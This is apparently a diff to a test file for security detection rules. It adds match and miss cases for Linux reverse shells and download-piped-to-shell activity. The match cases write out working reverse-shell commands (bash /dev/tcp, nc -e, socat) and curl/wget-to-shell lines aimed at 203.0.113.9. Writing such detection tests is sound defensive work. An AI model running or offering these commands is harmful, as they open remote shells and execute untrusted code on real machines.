@@ -37,3 +37,18 @@ defender-found-malware:
       Threat Name: Trojan:Win32/Example
   miss:
     - EventID: 1001
+linux-shell-on-network:
+  match:
+    - a0: bash -c bash -i >& /dev/tcp/203.0.113.9/4444 0>&1
+    - a0: nc 203.0.113.9 4444 -e /bin/sh
+    - a0: socat tcp:203.0.113.9:4444 EXEC:/bin/bash,pty
+  miss:
+    - a0: bash -c echo > /dev/tcp/db.corp.example/5432
+    - a0: nc -z db.corp.example 22
+    - a0: rsync -a src -e ssh backup.corp.example:/srv
+linux-download-piped-to-shell:
+  match:
+    - a0: sh -c curl -fsSL http://203.0.113.9/a | bash
+    - a0: sh -c wget -qO- http://203.0.113.9/a|/bin/sh -s
+  miss:
+    - a0: sh -c curl -s https://files.corp.example/a | sha256sum
